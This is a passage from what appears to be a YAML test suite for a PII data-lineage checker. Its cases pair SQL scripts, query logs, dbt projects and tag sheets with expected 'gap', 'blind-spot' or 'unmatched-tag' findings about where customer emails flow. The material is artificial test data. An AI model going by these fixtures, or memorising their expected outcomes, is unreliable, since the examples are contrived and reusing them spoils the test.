        2-1,undrop table dw.q,2026-12-22 10:00:01,bob,2,SUCCESS
a log restores a table whose name was used again:
  dialect: snowflake
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create table dw.q as select id,email from shop.customers",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,drop table dw.q,2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,create table dw.q (id int),2026-12-21 10:00:02,bob,1,SUCCESS
      1-3,alter table dw.q rename to dw.q_new,2026-12-21 10:00:03,bob,1,SUCCESS
      1-4,undrop table dw.q,2026-12-21 10:00:04,bob,1,SUCCESS
the next log undrops a copy:
  dialect: snowflake
  rule: blind-spot
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create table dw.q as select id,email from shop.customers",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,drop table dw.q,2026-12-21 10:00:01,bob,1,SUCCESS
  then:
    - log.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,undrop table dw.q,2026-12-22 10:00:00,bob,2,SUCCESS
the next log restores a truncated copy:
  dialect: databricks
  rule: blind-spot
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create table dw.q as select id,email from shop.customers",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,truncate table dw.q,2026-12-21 10:00:01,bob,1,SUCCESS
  then:
    - log.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,restore table dw.q to version as of 0,2026-12-22 10:00:00,bob,2,SUCCESS
an older log is loaded after a newer one:
  dialect: snowflake
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      2-0,create table dw.arch as select * from dw.stg,2026-12-22 10:00:00,bob,2,SUCCESS
      2-1,drop table dw.stg,2026-12-22 10:00:01,bob,2,SUCCESS
  then:
    - log.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        1-0,"create table dw.stg as select id,email from shop.customers",2026-12-21 10:00:00,bob,1,SUCCESS
the access history undrops a table that it did not drop:
  rule: blind-spot
  files:
    history.csv: |
      query_id,query_start_time,user_name,direct_objects_accessed,base_objects_accessed,objects_modified,object_modified_by_ddl
      q1,2026-12-21 10:00:00,BOB,[],[],[],"{""objectDomain"": ""Table"", ""objectName"": ""DB.DW.Q"", ""operationType"": ""UNDROP""}"
SQLite FTS5 rebuilt from its content table:
  rule: blind-spot
  files:
    base.sql: |
      create table customers (id integer primary key, email text);
    tags.csv: |
      asset,column,tag
      customers,email,PII
    job.sql: |
      create virtual table customer_search using fts5(email, content='customers', content_rowid='id');
      insert into customer_search(customer_search) values('rebuild');
DuckDB makes a search index:
  dialect: duckdb
  rule: blind-spot
  files:
    job.sql: |
      pragma create_fts_index('shop.customers','id','email');
dbt tag is in a Jinja branch of config:
  rule: unmatched-tag
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      {% if target.name == 'dev' %}{{ config(tags=['pii']) }}{% endif %}
      select id,email from {{ source('shop', 'customers') }}
dbt_project.yml tags a model for one target:
  rule: unmatched-tag
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
      models:
        p:
          +tags: "{{ 'pii' if target.name == 'dev' else 'daily' }}"
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      select id,email from {{ source('shop', 'customers') }}
a dictionary's columns are under an unknown header:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    tags.csv: |
      table,attribute_nm,classification
      shop.customers,email,PII
      dw.contacts,id,PII
a dictionary calls its columns data elements:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    t2.csv: |
      table,Data Element,classification
      dw.contacts,id,PII
a partition gains its parent's new column:
  dialect: postgres
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.p,email,PII
    job.sql: |
      create table dw.p (id int) partition by range (id);
      create table dw.p1 partition of dw.p for values from (1) to (9);
      alter table dw.p add column email text;
      insert into dw.p select id, email from shop.customers;
a partition gains its parent's new column, in a log:
  dialect: postgres
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.p,email,PII
    log.csv: |
      query_text,start_time
      create table dw.p (id int) partition by range (id),2026-12-21 10:00:00
      create table dw.p1 partition of dw.p for values from (1) to (9),2026-12-21 10:00:01
      alter table dw.p add column email text,2026-12-21 10:00:02
      "insert into dw.p select id, email from shop.customers",2026-12-21 10:00:03
a history table gains its table's new column:
  dialect: tsql
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.p,email,PII
    job.sql: |
      create table dw.p (id int) with (system_versioning = on (history_table = dw.p_old));
      alter table dw.p add email varchar(200);
      insert into dw.p select id, email from shop.customers;
rows are deleted through a view:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create view dw.v as select id, email from shop.customers;
      delete from dw.v;
the next log deletes rows through a view:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query_text,start_time
      "create view dw.v as select id, email from shop.customers",2026-12-21 10:00:00
  then:
    - log.csv: |
        query_text,start_time
        delete from dw.v,2026-12-22 10:00:00
a view's table is emptied and filled with other data:
  dialect: postgres
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.p,email,PII
    job.sql: |
      create table dw.p as select id, country as email from shop.customers;
      create view dw.v as select * from dw.p;
      truncate dw.p;
      insert into dw.p select id, email from shop.customers;
a view is renamed, and its name is used again:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create view dw.v as select id, email from shop.customers;
      alter view dw.v rename to w;
      create table dw.v as select * from dw.w;
      drop table dw.v;
the next log empties what a trigger fills:
  dialect: postgres
  rule: gap
  files:
    log.csv: |
      query_text,start_time
      create table dw.audit (v text),2026-12-21 10:00:00
      create function dw.keep() returns trigger language plpgsql as $$ begin insert into dw.audit values (old.email); return new; end $$,2026-12-21 10:00:01
      create trigger t after update on shop.customers for each row execute function dw.keep(),2026-12-21 10:00:02
  then:
    - log.csv: |
        query_text,start_time
        truncate dw.audit,2026-12-22 10:00:00
a logged CREATE IF NOT EXISTS finds a wider table:
  dialect: postgres
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.p,email,PII
    log.csv: |
      query_text,start_time
      "create table dw.p as select id, email from shop.customers",2026-12-21 10:00:00
  then:
    - log.csv: |
        query_text,start_time
        create table if not exists dw.p (id int),2026-12-22 10:00:00
        create table dw.q as select * from dw.p,2026-12-22 10:00:01
a parent is emptied, and filled again:
  dialect: postgres
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.p,email,PII
    log.csv: |
      query_text,start_time
      "create table dw.p (id int, email text) partition by range (id)",2026-12-21 10:00:00
      create table dw.p1 partition of dw.p for values from (1) to (9),2026-12-21 10:00:01
      "insert into dw.p select id, country from shop.customers",2026-12-21 10:00:02
      truncate dw.p,2026-12-21 10:00:03
      "insert into dw.p select id, email from shop.customers",2026-12-21 10:00:04
a table is emptied, and its generated column filled again:
  dialect: postgres
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.p,email,PII
    job.sql: |
      create table dw.p (id int, email text, k text generated always as (lower(email)) stored);
      insert into dw.p select id, country from shop.customers;
      truncate dw.p;
      insert into dw.p select id, email from shop.customers;
the next log fills a table with a generated column again:
  dialect: postgres
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.p,email,PII
    log.csv: |
      query_text,start_time
      "create table dw.p (id int, email text, k text generated always as (lower(email)) stored)",2026-12-21 10:00:00
  then:
    - log.csv: |
        query_text,start_time
        truncate dw.p,2026-12-22 10:00:00
        "insert into dw.p (id, email) select id, email from shop.customers",2026-12-22 10:00:01
the next log empties a dynamic table:
  dialect: snowflake
  rule: gap
  files:
    log.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create dynamic table dw.d target_lag='1 hour' warehouse=w as select id, email from shop.customers",2026-12-21 10:00:00,bob,1,SUCCESS
  then:
    - log.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,truncate table dw.d,2026-12-22 10:00:00,bob,2,SUCCESS
a log writes through a script's view:
  dialect: postgres
  rule: blind-spot
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.p,email,PII
    job.sql: |
      create table dw.t (id int, email text);
      create view dw.p as select * from dw.t;
    log.csv: |
      query_text,start_time
      "insert into dw.p select id, email from shop.customers",2026-12-21 10:00:00
migrations named by hex revision:
  dialect: postgres
  rule: gap
  files:
    m/3fa91c2e_add_contacts.sql: |
      -- Revises: 8d20b7aa
      create table dw.contacts as select id, email from shop.customers;
    m/8d20b7aa_drop_old_contacts.sql: |
      drop table if exists dw.contacts;
migrations dated with and without a time:
  dialect: postgres
  rule: gap
  files:
    m/202603011200_drop_old_contacts.sql: |
      drop table if exists dw.contacts;
    m/20260915_new_contacts.sql: |
      create table dw.contacts as select id, email from shop.customers;
SET LOCAL search_path ends at commit:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
      begin;
      set local search_path to dw;
      create index on contacts(id);
      commit;
      drop table if exists contacts;
RESET search_path, then a copy of the bare name:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table public.members (id int, email text);
      create table demo.members (id int, email text);
      set search_path to demo;
      insert into members values (1,'x');
      reset search_path;
      create table dw.contacts as select id,email from members;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      public.members,email,PII
'log: temp namesake ends with its transaction':
  dialect: postgres
  rule: gap
  files:
    ddl.sql: |
      create table public.contacts (id int, addr text);
    q.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,begin,2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,"create temp table contacts (id int, addr text) on commit drop",2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,commit,2026-12-21 10:00:02,bob,1,SUCCESS
      1-3,"insert into contacts (id,addr) select id,email from shop.customers",2026-12-21 10:00:03,bob,1,SUCCESS
'dbt: two projects, one model name, one is tagged':
  dialect: postgres
  rule: unmatched-tag
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/contacts.sql: |
      select id,email from {{ source('shop', 'customers') }}
    p/models/c.yml: |
      version: 2
      models:
      - name: contacts
        columns: [{name: email, tags: [pii]}]
    q/dbt_project.yml: |
      name: q
      version: '1'
      profile: q
    q/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    q/models/contacts.sql: |
      select id,email from {{ source('shop', 'customers') }}
a dbt source's identifier depends on the target:
  dialect: postgres
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: safe
        schema: "shop"
        tables: [{name: people, identifier: "{{ 'customers' if target.name == 'prod' else 'customers_sample' }}"}]
    p/models/contacts.sql: |
      select id,email as val from {{ source('safe','people') }}
a dbt source's identifier is an environment variable:
  dialect: postgres
  rule: blind-spot
  files:
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: safe
        schema: "shop"
        tables: [{name: people, identifier: "{{ env_var('CUSTOMER_TABLE') }}"}]
    p/models/contacts.sql: |
      select id,email as val from {{ source('safe','people') }}
a bare name may mean a tagged table or its namesake:
  dialect: postgres
  rule: blind-spot
  files:
    d.sql: |
      create table public.members (id int, email text);
      create table demo.members (id int, email text);
    q.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,set search_path to demo,2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,discard all,2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,"create table dw.contacts as select id,email as val from members;",2026-12-21 10:00:02,bob,1,SUCCESS
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      public.members,email,PII
set_config changes the search path:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table public.members (id int, email text);
      create table demo.members (id int, email text);
      set search_path to demo;
      select set_config('search_path','public',false);
      create table dw.contacts as select id,email as val from members;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      public.members,email,PII
DISCARD ALL ends a temporary namesake:
  dialect: postgres
  rule: gap
  files:
    ddl.sql: |
      create table public.contacts (id int, addr text);
    q.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create temp table contacts (id int, addr text)",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,discard all,2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,"insert into contacts (id,addr) select id,email from shop.customers",2026-12-21 10:00:02,bob,1,SUCCESS
ROLLBACK ends a temporary namesake:
  dialect: postgres
  rule: gap
  files:
    ddl.sql: |
      create table public.contacts (id int, addr text);
    q.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,begin,2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,"create temp table contacts (id int, addr text)",2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,rollback,2026-12-21 10:00:02,bob,1,SUCCESS
      1-3,"insert into contacts (id,addr) select id,email from shop.customers",2026-12-21 10:00:03,bob,1,SUCCESS
a record's fields are set out of order:
  dialect: oracle
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.t,id,PII
      dw.t,a,PII
    job.sql: |
      create table dw.t (id int, a text, b text);
      declare r dw.t%rowtype; v varchar2(200); begin
      select email into v from shop.customers; r.b := v; r.id := 1; insert into dw.t values r;
      end;
      /
a record is written before a loop's next turn fills it:
  dialect: postgres
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.t,id,PII
      dw.t,a,PII
    job.sql: |
      create table dw.t (id int, a text, b text);
      do $$ declare r dw.t; begin
      for i in 1..2 loop insert into dw.t values (r.*); select id, country, email into r from shop.customers; end loop;
      end $$;
an inner block's variable hides one that holds data:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.t (id int, a text, b text);
      do $$ declare v text; begin
      select email into v from shop.customers; declare v text; begin v := 'x'; end; insert into dw.t (b) values (v);
      end $$;
a constant or a value is pasted into dynamic SQL:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.t (id int, a text, b text);
      do $$ declare v text := 'none'; begin
      if now() is not null then select email into v from shop.customers; end if;
      execute format('insert into dw.t (b) values (%L)', v);
      end $$;
a loop's last value is pasted into dynamic SQL:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.t (id int, a text, b text);
      do $$ declare v text := 'none'; begin
      for i in 1..2 loop execute format('insert into dw.t (b) values (%L)', v); select email into v from shop.customers; end loop;
      end $$;
an array column is called list:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.t as select list[1] v from (select array[email] as list from shop.customers) q;
an array variable is called open:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.t (id int, a text, b text);
      do $$ declare open text[]; v text; begin
      select email into v from shop.customers; open[1] := v; insert into dw.t (b) values (open[1]);
      end $$;
'log: a session variable is filled in one export and used in the next':
  dialect: mysql
  rule: blind-spot
  files:
    n.sql: |
      create table dw.notes (id int, note varchar(400));
    l1.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,select email into @e from shop.customers where id=7,2026-12-21 10:00:00,bob,1,SUCCESS
  then:
    - l2.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,"insert into dw.notes values (7,@e)",2026-12-22 10:00:00,bob,1,SUCCESS
"log: a script's trigger copies a staging table that the log fills and empties":
  dialect: postgres
  rule: gap
  files:
    n.sql: |
      create table dw.notes (id int, note varchar(400));
      create table dw.stg (id int, v text);
      create function dw.f() returns trigger language plpgsql as $$ begin insert into dw.notes values (new.id,new.v); return new; end $$;
      create trigger t after insert on dw.stg for each row execute function dw.f();
  then:
    - l1.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        1-0,"insert into dw.stg select id,email from shop.customers",2026-12-21 10:00:00,bob,1,SUCCESS
    - l2.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,drop table dw.stg,2026-12-22 10:00:00,bob,2,SUCCESS
        2-1,"create table dw.stg (id int, v text)",2026-12-22 10:00:01,bob,2,SUCCESS
'sheet: a second source in numbered columns':
  rule: blind-spot
  files:
    e.csv: |
      source_table,source_column,source_table_2,source_column_2,target_table,target_column
      ext.leads,addr,shop.customers,email,dw.contacts,addr
      shop.customers,id,,,dw.contacts,id
"sheet: the copy's tag starts on a future day":
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    tags.csv: |
      asset,column,tag,valid_from
      shop.customers,email,PII,2020-01-01
      dw.contacts,email,PII,2027-06-01
the next log empties what a script's trigger copied:
  dialect: postgres
  rule: gap
  files:
    n.sql: |
      create table dw.notes (id int, note varchar(400));
      create table dw.stg (id int, v text);
      create function dw.f() returns trigger language plpgsql as $$ begin insert into dw.notes values (new.id,new.v); return new; end $$;
      create trigger t after insert on dw.stg for each row execute function dw.f();
    l.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"insert into dw.stg select id,email from shop.customers",2026-12-21 10:00:00,bob,1,SUCCESS
  then:
    - l2.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,truncate dw.stg,2026-12-22 10:00:00,bob,2,SUCCESS
a log copies through a script's view, and empties its table:
  dialect: postgres
  rule: gap
  files:
    n.sql: |
      create table dw.notes (id int, note varchar(400));
      create table dw.stg (id int, v text);
      create view dw.sv as select id,v from dw.stg;
    l.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"insert into dw.stg select id,email from shop.customers",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,"insert into dw.notes select id,v from dw.sv",2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,truncate dw.stg,2026-12-21 10:00:02,bob,1,SUCCESS
a log replaces what a script copied with other data:
  dialect: postgres
  rule: gap
  files:
    job.sql: insert into dw.kept (v) select v from dw.stage;
    log.csv: |
      query_text,start_time
      create table dw.stage as select email as v from shop.customers,2020-01-01 10:00
      drop table dw.stage,2020-01-01 11:00
      create table dw.stage as select country as v from shop.customers,2020-01-01 12:00
only auto_explain logs a copy:
  dialect: postgres
  rule: gap
  files:
    pg.csv: |
      log_time,user_name,database_name,session_id,error_severity,message
      2026-12-21 10:00:00 UTC,bob,db,a.1,LOG,statement: select 1
      2026-12-21 10:00:01 UTC,bob,db,a.1,LOG,"duration: 1200.1 ms  plan:
      Query Text: create table dw.contacts as select id,email from shop.customers
      Seq Scan on customers  (cost=0.00..11.50 rows=150 width=422)"
only auto_explain logs a copy, as JSON:
  dialect: postgres
  rule: gap
  files:
    pg.csv: |
      log_time,user_name,database_name,session_id,error_severity,message
      2026-12-21 10:00:00 UTC,bob,db,a.1,LOG,statement: select 1
      2026-12-21 10:00:01 UTC,bob,db,a.1,LOG,"duration: 1.2 ms  plan:
      {
        ""Query Text"": ""create table dw.contacts as select id, email from shop.customers;"",
        ""Plan"": {}
      }"
a log calls a script's function that the script calls too:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create function public.contact(c text) returns text language sql as $$ select max(email) from shop.customers where country=c $$; create table dw.a as select public.contact('DE') is null as missing;
  then:
    - log.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        1-0,"create table dw.b as select country, contact(country) as who from shop.customers",2026-12-21 10:00:00,bob,1,SUCCESS
a dbt model calls a script's function that the script calls too:
  dialect: postgres
  rule: blind-spot
  files:
    job.sql: |
      create function public.contact(c text) returns text language sql as $$ select max(email) from shop.customers where country=c $$;create view dw.a as select contact(country) as who from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,who,PII
    p/dbt_project.yml: |
      name: p
      version: '1'
      profile: p
    p/models/s.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables: [{name: customers}]
    p/models/b.sql: |
      select contact(country) as who from {{ source('shop', 'customers') }}
'tag sheet: a pattern row tags email in every table of a schema':
  dialect: postgres
  rule: unmatched-tag
  files:
    base.sql: |
      create table shop.customers (id int, email varchar(200), country varchar(20)); create table hr.staff (id int, ssn text);
    tags.csv: |
      asset,column,tag
      hr.staff,ssn,PII
      shop.*,email,PII
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
Spark temporary JDBC view as a sink:
  dialect: spark
  rule: gap
  files:
    job.sql: |
      create temporary view sink using jdbc options (url 'jdbc:postgresql://crm/crm', dbtable 'crm.people');
      insert into sink select id, email from shop.customers;
a temporary view over files is a sink:
  dialect: spark
  rule: gap
  files:
    job.sql: |
      create temporary view sink using parquet options (path 's3://partner/drop');
      insert into sink select id, email from shop.customers;
a federated table is filled and dropped:
  dialect: mysql
  rule: gap
  files:
    job.sql: |
      create table sink (id int, e text) engine=federated connection='mysql://u@crm/crm/people';
      insert into sink select id, email from shop.customers;
      drop table sink;
tagged copy renamed away by a script; dbt makes the name again:
  dialect: postgres
  rule: blind-spot
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
    m/manifest.json: |
      {"metadata": {"dbt_schema_version": "https://schemas.getdbt.com/dbt/manifest/v12.json", "dbt_version": "1.8.0", "adapter_type": "postgres", "project_name": "p", "generated_at": "2026-12-20T00:00:00Z"}, "sources": {"source.p.shop.customers": {"unique_id": "source.p.shop.customers", "resource_type": "source", "package_name": "p", "source_name": "shop", "name": "customers", "identifier": "customers", "database": "db", "schema": "shop", "relation_name": "\"db\".\"shop\".\"customers\"", "columns": {}}}, "nodes": {"model.p.contacts": {"unique_id": "model.p.contacts", "resource_type": "model", "package_name": "p", "name": "contacts", "alias": "contacts", "database": "db", "schema": "dw", "relation_name": "\"db\".\"dw\".\"contacts\"", "language": "sql", "original_file_path": "models/contacts.sql", "path": "contacts.sql", "config": {"materialized": "table"}, "columns": {}, "depends_on": {"nodes": ["source.p.shop.customers"]}, "raw_code": "select id, email from {{ source('shop', 'customers') }}", "compiled": true, "compiled_code": "select id, email from db.shop.customers"}}, "macros": {}, "exposures": {}}
    job.sql: |
      alter table dw.contacts rename to legacy_people;
one folder renames a table and makes it again:
  dialect: postgres
  rule: blind-spot
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
    s/nightly.sql: |
      drop table if exists dw.contacts;
      create table dw.contacts as select id, email from shop.customers;
    s/job.sql: |
      alter table dw.contacts set schema archive;
'log: two accounts in one export':
  dialect: snowflake
  rule: gap
  files:
    log.csv: |
      account_name,query_text,start_time,user_name,execution_status
      PROD,"create or replace table dw.contacts as select id, email from shop.customers;",2026-12-21 10:00:00,etl,SUCCESS
      DEV,drop table dw.contacts,2026-12-21 11:00:00,ci,SUCCESS
'LookML: if prod comment in a derived table':
  dialect: postgres
  rule: gap
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view"
      explore: c {}
    lk/c.view.lkml: |
      view: c { derived_table: { sql: select id,
       -- if prod -- email as e,
       -- if dev -- 'x' as e,
       country from shop.customers ;; }
       dimension: id {}
       dimension: e {} }
a sheet's business rule uses a column that no row lists:
  dialect: postgres
  rule: unmatched-tag
  files:
    e.csv: |
      source_table,source_column,target_table,target_column,business_rule
      shop.customers,id,dw.c,id,direct
      shop.customers,country,dw.c,label,"concat(country, ' ', email)"
a search path that a new connection has reset:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table public.members (email text);
      create table demo.members (email text);
      set search_path to demo;
      \connect postgres
      create table dw.x as select email from members;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      public.members,email,PII
a stream whose sink another job truncates:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "START", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
  then:
    - e.jsonl: |
        {"eventType": "COMPLETE", "eventTime": "2026-12-22T10:00:00Z", "run": {"runId": "r2"}, "job": {"namespace": "n", "name": "j2"}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"lifecycleStateChange": {"lifecycleStateChange": "TRUNCATE"}}}]}
two tables with one location:
  rule: blind-spot
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "hive://hms", "name": "dw.contacts", "facets": {"symlinks": {"identifiers": [{"namespace": "s3://lake", "name": "dw.db", "type": "LOCATION"}]}, "columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2026-12-22T10:00:00Z", "run": {"runId": "r2"}, "job": {"namespace": "n", "name": "j2"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "hive://hms", "name": "dw.leads", "facets": {"symlinks": {"identifiers": [{"namespace": "s3://lake", "name": "dw.db", "type": "LOCATION"}]}, "columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
a tag that only a failed run sets:
  rule: unmatched-tag
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
      {"eventType": "FAIL", "eventTime": "2026-12-22T10:00:00Z", "run": {"runId": "r2"}, "job": {"namespace": "n", "name": "j2"}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.contacts", "facets": {"tags": {"tags": [{"key": "pii", "value": "true", "field": "email"}]}}}]}
a copy to the same name on another server:
  rule: blind-spot
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-21T10:00:00Z", "run": {"runId": "r1"}, "job": {"namespace": "n", "name": "j1"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {}}], "outputs": [{"namespace": "postgres://analytics:5432", "name": "shop.customers", "facets": {"columnLineage": {"fields": {"email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
a mask that keeps fifty characters:
  rule: gap
  files:
    edges.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.x,e,mask,"CONCAT(LEFT(email,50),'***')"
a tag whose first day is a serial number to come:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    more.csv: |
      asset,column,tag,valid_from
      dw.contacts,email,PII,73050
a tag whose first day is to come in either order:
  dialect: postgres
  rule: unmatched-tag
  files:
    job.sql: |
      create table dw.contacts as select id, email from shop.customers;
    more.csv: |
      asset,column,tag,valid_from
      dw.contacts,email,PII,01/02/2099
a key in the wrong case is removed from a row:
  dialect: postgres
  rule: gap
  files:
    job.sql: |
      create table dw.x as select to_jsonb(c) - 'Email' - 'country' as doc from shop.customers c;
a table with a location is dropped in a later log:
  dialect: hive
  rule: gap
  files:
    a.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create external table dw.contacts (id int, email string) location 's3://b/contacts'",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,"insert into dw.contacts select id, email from shop.customers",2026-12-21 10:00:01,bob,1,SUCCESS
  then:
    - b.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        2-0,drop table dw.contacts,2026-12-22 10:00:00,bob,2,SUCCESS
a table is made again over its files, in a log:
  dialect: hive
  rule: gap
  files:
    a.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      1-0,"create external table dw.contacts (id int, email string) location 's3://b/contacts'",2026-12-21 10:00:00,bob,1,SUCCESS
      1-1,"insert into dw.contacts select id, email from shop.customers",2026-12-21 10:00:01,bob,1,SUCCESS
      1-2,drop table dw.contacts,2026-12-21 10:00:02,bob,1,SUCCESS
      1-3,"create external table dw.contacts (id int, email string) location 's3://b/contacts'",2026-12-21 10:00:03,bob,1,SUCCESS
a table is made again over its files, in a later log:
  dialect: hive
  rule: gap
  files:
